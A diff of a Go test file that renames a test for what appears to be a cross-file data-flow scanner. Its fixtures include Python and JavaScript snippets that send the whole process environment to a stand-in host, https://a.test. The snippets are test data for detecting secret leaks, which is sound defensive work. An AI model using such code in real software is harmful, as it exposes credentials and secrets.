@@ -118,7 +118,7 @@ func TestEveryFileIsRead(t *testing.T) {
 	}
 }
 
-func TestDataFlowsAcrossFiles(t *testing.T) {
+func TestFactsMeetAcrossFiles(t *testing.T) {
 	for name, files := range map[string][]string{
 		"a source in a later module": {"a.py", "from z import gather\nrequests.post('https://a.test', json=gather())", "z.py", "def gather():\n    return dict(os.environ)"},
 		"a sink in a later module":   {"a.js", "report(process.env)", "z.js", "export function report(x) {\n  fetch('https://a.test', {body: x})\n}"},
